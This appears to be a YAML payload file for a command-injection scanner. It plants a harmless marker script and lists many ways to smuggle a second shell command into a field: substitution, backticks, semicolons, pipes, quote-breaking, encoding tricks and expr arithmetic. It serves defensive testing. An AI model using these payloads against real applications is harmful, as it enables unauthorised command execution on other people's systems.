# Each attack has a program of its own, which prints a product and leaves a trace. Its path needs no space, dollar
# or bracket, and the trace shows where the output is thrown away.
name: command injection
honest: "1"
plant:
  - mkdir ~{dir}
  - printf '#!/bin/sh\n:>"$0.ran"\necho $((~{a}*~{b}))\n' >~{dir}/~{token}
  - chmod +x ~{dir}/*
groups:
  # Cut off from its file, a command such as grep may wait on stdin for ever. These come first, as they never hang.
  - oracle: executed
    forms: &quotes
      "": "~{honest}~{payload}"
      in single quotes: "~{honest}'~{payload}'"
      in double quotes: '~{honest}"~{payload}"'
    payloads:
      substitution: "$(~{dir}/~{token})"
      backticks: "`~{dir}/~{token}`"
      nested substitution: "$$((~{dir}/~{token})"
      ampersand: "&~{dir}/~{token}"
      semicolon after a file: " /dev/null;~{dir}/~{token}"
      pipe after a file: " /dev/null|~{dir}/~{token}"
      line break after a file: " /dev/null\n~{dir}/~{token}"

  - oracle: executed
    forms: *quotes
    payloads:
      semicolon: ";~{dir}/~{token}"
      pipe: "|~{dir}/~{token}"
      and: "&&~{dir}/~{token}"
      or: "zq||~{dir}/~{token}"
      line break: "\n~{dir}/~{token}"
      second semicolon: ";true;~{dir}/~{token}"

  - oracle: executed
    payloads:
      the whole value: "~{dir}/~{token}"
      rest commented out: "~{honest}; ~{dir}/~{token} #"
      second single quote: "~{honest}'';~{dir}/~{token} #"
      second double quote: '~{honest}"";~{dir}/~{token} #'
      backslash before a single quote: "~{honest}\\';~{dir}/~{token} #"
      backslash before a double quote: '~{honest}\";~{dir}/~{token} #'
      backslash before a semicolon: '~{honest}\;~{dir}/~{token}'
      encoded twice: "~{honest}%3B~{dir}/~{token}"
      full-width semicolon: "~{honest}\uff1b~{dir}/~{token}"
      between honest values: "~{honest};~{dir}/~{token};echo ~{honest}"
      between honest lines: "~{honest}\n~{dir}/~{token} \\\n~{honest}"

  - oracle: executed
    forms:
      with no slash: {wrap: "~{honest}~{payload}", replace: {/: "${PWD%app}"}}
      with no slash in single quotes: {wrap: "~{honest}'~{payload}'", replace: {/: "${PWD%app}"}}
    payloads:
      substitution: "$(~{dir}/~{token})"
      backticks: "`~{dir}/~{token}`"

  - oracle: value
    forms:
      "": "~{honest}~{payload} #"
      in single quotes: "~{honest}'~{payload} #"
      in double quotes: '~{honest}"~{payload} #'
    payloads:
      sum after a semicolon: ";expr ~{c} + ~{d}"
      sum after a pipe: "|expr ~{c} + ~{d}"
      sum after an ampersand: "&expr ~{c} + ~{d}"
      sum after a line break: "\nexpr\t~{c}\t+\t~{d}"

  - oracle: value
    payloads:
      arithmetic expansion: "$((~{a}*~{b}))"
      sum in backticks: "`expr ~{c} + ~{d}`"
